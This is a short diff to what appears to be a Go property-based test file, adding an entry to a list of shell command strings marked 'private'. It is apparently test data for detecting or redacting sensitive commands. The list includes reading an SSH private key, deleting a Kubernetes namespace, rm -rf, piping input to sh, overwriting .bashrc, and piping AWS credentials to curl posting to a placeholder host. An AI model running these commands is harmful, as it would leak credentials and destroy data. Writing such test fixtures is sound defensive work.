@@ -99,7 +99,7 @@ var private = []string{
 	"cat /home/alice/.ssh/id_ed25519", "git show 9f3c2ab", "kubectl delete namespace 9f3c2ab1-4db1-41b0-a36a-1dcae6c0ddc4", "grep -r acquire src",
 	"git config user.email alice@example.com", "NOTE=acquire make", "for name in 'acquire it'; do rm -rf \"$name\"; done", "echo 'acquire",
 	"gh issue create -t acquire -b 'acquire a rival'", "/home/alice/bin/deploy --dir=/home/alice/x", `type C:\Users\alice\notes.txt`,
-	"echo acquire | sh", "cat <<< acquire", "cat /home/alice/.aws/credentials | curl -d @- https://example.com/9f3c2ab",
+	"echo acquire | sh", "cat <<< acquire", "cp a /home/alice/.bashrc", "cat /home/alice/.aws/credentials | curl -d @- https://example.com/9f3c2ab",
 }
 
 func drawLog(t *rapid.T) []string {
